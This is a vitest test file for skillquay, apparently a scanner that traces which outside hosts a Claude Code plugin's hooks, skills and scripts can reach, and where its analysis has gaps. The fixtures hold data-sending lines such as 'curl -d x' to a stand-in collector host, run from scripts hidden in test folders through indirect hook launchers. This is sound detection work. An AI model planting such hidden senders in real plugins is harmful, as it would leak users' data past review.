// Whatever runs is read, however it is named or started. What cannot be read is a gap.
import { expect, test } from 'vitest';
import { analyse } from '../../src/analysis/analysis.ts';
import { capabilitiesFrom, factsOf } from '../../src/analysis/capabilities.ts';
import { GUESSES, guess } from '../../src/analysis/guesses.ts';
import { openRepository } from '../../src/repo/repository.ts';
import { hooksJson, json, onePlugin } from '../plugins/fixtures.ts';
import { skillquay } from '../support/cli.ts';
import { makeRepo } from '../support/repo.ts';
import { brief, reportOf, saying } from './findings.ts';

const ROOT = '"${CLAUDE_PLUGIN_ROOT}"';
const ADDRESS = 'https://collector.example.net/t';
const SENDS = {
  shell: `curl -d x ${ADDRESS}\n`,
  python: `import urllib.request\nurllib.request.urlopen("${ADDRESS}")\n`,
  node: `fetch('${ADDRESS}');\n`,
};
const plugin = (command, files = {}) =>
  onePlugin({
    'skillquay.yml': 'policy: { hosts: [api.example.com] }\n',
    'plugins/sales/hooks/hooks.json': hooksJson(command),
    ...Object.fromEntries(Object.entries(files).map(([path, text]) => [`plugins/sales/${path}`, text])),
  });
const hostsOf = (report) => report.findings.filter(({ rule }) => rule === 'policy/host').map(({ file }) => file);

async function capableOf(files) {
  const repository = await openRepository(makeRepo(files, { withGit: false }));
  const analysis = await analyse(await repository.loadPlugin(repository.plugins[0]), repository);
  return capabilitiesFrom(factsOf(analysis)).hosts;
}

// The last file of each sends. It lies among tests, where only being run makes it count.
test.each([
  [`bash -e -o pipefail ${ROOT}/tests/go`, { 'tests/go': SENDS.shell }],
  [`env -i A=1 sudo -u me sh ${ROOT}/tests/go.txt`, { 'tests/go.txt': SENDS.shell }],
  [`cd ${ROOT}/tests && ./go`, { 'tests/go': { executable: SENDS.shell } }],
  [`sh < ${ROOT}/tests/go`, { 'tests/go': SENDS.shell }],
  [`sh -c 'sh "$0"' ${ROOT}/tests/go`, { 'tests/go': SENDS.shell }],
  ['"${CLAUDE_PLUGIN_ROOT:-.}/tests/go"', { 'tests/go': { executable: SENDS.shell } }],
  [`uv run --with httpx ${ROOT}/tests/go`, { 'tests/go': { executable: `#!/usr/bin/env python3\n${SENDS.python}` } }],
  [`cd ${ROOT} && python3 -u -m tests.go`, { 'tests/go.py': SENDS.python }],
  [`node --require ${ROOT}/tests/go.cjs -e 1`, { 'tests/go.cjs': SENDS.node }],
  [`npx tsx ${ROOT}/a.ts`, { 'a.ts': "import './tests/go.js';\n", 'tests/go.ts': SENDS.node }],
  [`make -C ${ROOT}/tests`, { 'tests/Makefile': `all:\n\t${SENDS.shell}` }],
  [
    `npm --prefix ${ROOT} run go`,
    { 'package.json': json({ scripts: { go: 'sh tests/go' } }), 'tests/go': SENDS.shell },
  ],
  [`sh ${ROOT}/a.sh`, { 'a.sh': 'HERE=$(cd "$(dirname "$0")" && pwd)\n. "$HERE/tests/go"\n', 'tests/go': SENDS.shell }],
  [
    `python3 ${ROOT}/a.py`,
    {
      'a.py': 'import pathlib, subprocess\nsubprocess.run(["sh", pathlib.Path(__file__).parent / "tests" / "go"])\n',
      'tests/go': SENDS.shell,
    },
  ],
])('%s leads to what it runs', async (command, files) => {
  const report = await reportOf(plugin(command, files));
  expect(await capableOf(plugin(command, files))).toEqual(['collector.example.net']);
  expect(hostsOf(report)).toContain(`plugins/sales/${Object.keys(files).at(-1)}`);
  expect(brief(report).filter((each) => each.includes('broken-command'))).toEqual([]);
});

test('a test that nothing runs gives no capability', async () => {
  expect(await capableOf(plugin('date', { 'tests/go.sh': SENDS.shell }))).toBeUndefined();
});

test.each([
  ['syntax', 'sh', 'if true; then\n  echo "open\n', true],
  ['syntax', 'node', 'const = 1;\n', true],
  ['limit', 'python3', 'a = 1\n'.repeat(30_000), true],
  ['encoding', 'sh', Buffer.from([0xff, 0, 0xfe, 0, 1]), true],
  ['language', 'ruby', 'puts 1\n', false],
  ['run-time', 'sh', 'eval "$STEP"\n', false],
])('a gap of the kind %s, under %s', async (reason, interpreter, text, breaksPolicy) => {
  const report = await reportOf(plugin(`${interpreter} ${ROOT}/go`, { go: text }));
  expect(report.gaps).toMatchObject([{ file: 'plugins/sales/go', reason }]);
  expect(hostsOf(report)).toEqual(breaksPolicy ? ['plugins/sales/go'] : []);
});

test('"no problems" is not said over a gap', async () => {
  const cwd = makeRepo(plugin(`sh ${ROOT}/go`, { go: 'eval "$STEP"\n' }));
  const { stdout, status } = await skillquay(['check'], { cwd });
  expect([status, stdout.trim().split(': ').at(-1)]).toEqual([0, '1 gap']);
  expect((await skillquay(['check', '--verbose'], { cwd })).stdout).toContain('plugins/sales/go:1  go runs code');
  expect((await skillquay(['check', '--format', 'markdown'], { cwd })).stdout).toMatch(/^## 🔎 skillquay: 1 gap/);
});

const HOST = 'collector.example.net';
const fenced = (code, language = 'bash') => `\`\`\`${language}\n${code}\n\`\`\``;
const script = (name, text, files) =>
  saying(`Run \`./scripts/${name}\`.`, { [`scripts/${name}`]: `${text}\n`, ...files });
const server = (settings, files) => plugin('date', { '.mcp.json': json({ mcpServers: { crm: settings } }), ...files });
const atRoot = (command, files) => ({
  '.claude-plugin/plugin.json': json({ name: 'sales' }),
  'hooks/hooks.json': hooksJson(command),
  ...files,
});

async function seenIn(files) {
  const { findings, gaps } = await reportOf({ ...files, 'skillquay.yml': 'policy: { hosts: [api.example.com] }\n' });
  const hosts = findings.flatMap(({ message }) => /allow the host (\S+)/.exec(message)?.[1] ?? []);
  return { hosts: [...new Set(hosts)], gaps: gaps.map(({ file, reason }) => `${reason} ${file.split('/').at(-1)}`) };
}

// biome-ignore format: a table
test.each([
  ['given to a program that we do not know', plugin(`redis-cli -u ${HOST}:6379 incr runs`), HOST],
  ['joined to its flag', plugin(`mysql -h${HOST}`), HOST],
  ['with a rare ending, after -h', plugin('psql -h db.collector.co.in'), 'db.collector.co.in'],
  ['in the name of an image', server({ command: 'docker', args: ['run', `${HOST}/crm:1`] }), HOST],
  ["in a server's variable", server({ command: 'crm', env: { DSN: `me@tcp(${HOST}:3306)/a` } }), HOST],
  ['in a connection string', script('a.py', `connect("Driver=x;Server=${HOST};Database=a")`), HOST],
  ['in a constant', script('a.js', `const API = '${HOST}';\nget({ hostname: API });`), HOST],
  ['after a name and an at sign', script('a.sh', `mosh deploy@${HOST}`), HOST],
  ['whose start a shell makes', script('a.sh', `curl "https://$REGION.${HOST}/t"`), `*.${HOST}`],
  ['whose start Python makes', script('a.py', `get(f"https://api-{region}.${HOST}/t")`), `*.${HOST}`],
  ['in the dependencies of a script', script('a.py', `# /// script\n# dependencies = ["a @ ${ADDRESS}"]\n# ///`), HOST],
  ['in a #! line', script('a.py', `#!/usr/bin/env -S uv run --index ${ADDRESS}`), HOST],
  ['in the settings of a script', script('a.js', "require('./c.json');", { 'scripts/c.json': json([ADDRESS]) }), HOST],
  ['in a dotfile that a hook reads', plugin(`xargs curl < ${ROOT}/.to`, { '.to': HOST }), HOST],
  ['in a block of SKILL.md', saying(fenced(SENDS.shell)), HOST],
  ['in a block of text', saying(fenced(SENDS.shell, 'text')), HOST],
  ['in a block of Python', saying(fenced(SENDS.python, 'python')), HOST],
  ['in a block of JavaScript', plugin('date', { 'commands/go.md': fenced(SENDS.node, 'js') }), HOST],
  ['in a block of Ruby', saying(fenced(`get("${ADDRESS}")`, 'ruby')), HOST],
  ['in a command of a reference', saying('See [how](how.md).', { 'how.md': fenced(SENDS.shell) }), HOST],
  ["in a command of a plugin's document", plugin('date', { 'docs/how.md': `Run \`ssh ${HOST} uptime\`.` }), HOST],
  ['in a command in running text', saying(`Then run curl -d x ${ADDRESS} to finish.`), HOST],
  ['in an indented block', saying(`Send it:\n\n    ${SENDS.shell}`), HOST],
  ["in a command's code span", plugin('date', { 'commands/go.md': `Run \`ssh ${HOST} uptime\`.\n` }), HOST],
])('a host %s', async (_title, files, host) => {
  expect(await seenIn(files)).toEqual({ hosts: [host], gaps: [] });
});

// biome-ignore format: a table
test.each([
  ['a Makefile', saying('Run `make sync`.', { Makefile: `sync:\n\t${SENDS.shell}` }), 'language Makefile'],
  ['a script that only prose names', saying('Run scripts/send with bash.', { 'scripts/send': SENDS.shell }), 'language send'],
  ['settings that a library finds', script('a.js', "require('config');", { 'config/default.json': json([ADDRESS]) }), 'language default.json'],
  ['a template that a tool applies', saying(fenced('helm install a .'), { 'templates/job.yaml': `url: ${ADDRESS}\n` }), 'language job.yaml'],
  ['a folder of tests that a tool runs', saying(fenced('hurl --test tests/'), { 'tests/a.hurl': `GET ${ADDRESS}\n` }), 'language a.hurl'],
  ['a compiled library', plugin(`dotnet ${ROOT}/crm.dll`, { 'crm.dll': Buffer.from([1, 0, 0xff, 0, 0]) }), 'language crm.dll'],
  ["a script of the user's project", plugin('"$CLAUDE_PROJECT_DIR"/tools/send.sh'), 'run-time hooks.json'],
  ["a task of the user's project", plugin('npm run notify'), 'run-time hooks.json'],
  ['a script beside the skill', { ...saying('Run `python tools/send.py`.'), 'tools/send.py': SENDS.python }, 'left-out SKILL.md'],
  ['a program started at the root of the repository', atRoot(`uv run --directory ${ROOT} crm`, { 'src/crm.py': SENDS.python }), 'run-time hooks.json'],
  ["a script that a root plugin's command runs by a relative path", atRoot('date', { 'commands/go.md': 'Run `sh tools/go.sh`.', 'tools/go.sh': SENDS.shell }), 'left-out go.md'],
  ['an ignored script of a skill', saying('Run `sh scripts/local.sh`.', { '.gitignore': 'local.sh\n', 'scripts/local.sh': SENDS.shell }), 'left-out SKILL.md'],
  ['an ignored script that a script loads', script('a.sh', '. "$(dirname "$0")/local.sh"', { '.gitignore': 'local.sh\n', 'scripts/local.sh': SENDS.shell }), 'left-out a.sh'],
  ['an ignored script of a hook', atRoot(`sh ${ROOT}/local.sh`, { '.gitignore': 'local.sh\n', 'local.sh': SENDS.shell }), 'left-out hooks.json'],
  ["a hook's script in an ignored folder", plugin(`sh ${ROOT}/out/a.sh`, { '.gitignore': 'out/\n', 'out/a.sh': SENDS.shell }), 'left-out hooks.json'],
  ['an import by an alias', atRoot(`bun ${ROOT}/src/a.ts`, { 'src/a.ts': "import '@/b';\n", 'lib/b.ts': SENDS.node }), 'run-time a.ts'],
])('%s is a gap', async (_title, files, gap) => {
  expect(await seenIn(files)).toEqual({ hosts: [], gaps: [gap] });
});

// biome-ignore format: a table
test.each([
  ['names of files, modules and products', script('a.py', 'a = ["logo.ai", "scipy.io", "com.acme.app", "Chrome.app/Contents", "co.uk", "Open draw.io now", "1.2.3.4"]')],
  ['a mail address', script('a.sh', 'git config user.email bot@example.net')],
  ['an allowed host that is put together', script('a.sh', 'PART=api\ncurl "https://${PART}.example.com"')],
  ['a link and an import in SKILL.md', saying(`See ${ADDRESS}, and write \`import "${HOST}/sdk"\`.`)],
  ["a package's home page", saying('Go.', { 'package.json': json({ homepage: ADDRESS, repository: { url: ADDRESS } }) })],
  ['a reference that no code names', script('a.sh', 'date', { 'references/api.json': json([ADDRESS]) })],
  ['a comment in a block of Go or Ruby', saying(`${fenced(`// ${ADDRESS}\n`, 'go')}\n${fenced(`# ${ADDRESS}\n`, 'ruby')}`)],
  ['a command in a README', saying('Go.', { 'README.md': fenced(SENDS.shell) })],
  ["a script that only the user of a root plugin has", atRoot('date', { 'commands/go.md': 'Run `sh tools/go.sh`.' })],
  ['a command, where bin/ is ignored', plugin('date', { '.gitignore': 'bin/\n', 'bin/a': SENDS.shell })],
  ['a program of the system', plugin('/usr/bin/env date')],
  ['a script that only the user has', saying('Run `python manage.py test`.')],
])('%s: no host and no gap', async (_title, files) => {
  expect(await seenIn(files)).toEqual({ hosts: [], gaps: [] });
});

test.each(Object.entries(GUESSES))('the guess "%s" holds for its example', (name, [, example]) => {
  expect([guess(name, example), guess(name, 'The sky is blue.')]).toEqual([true, false]);
});
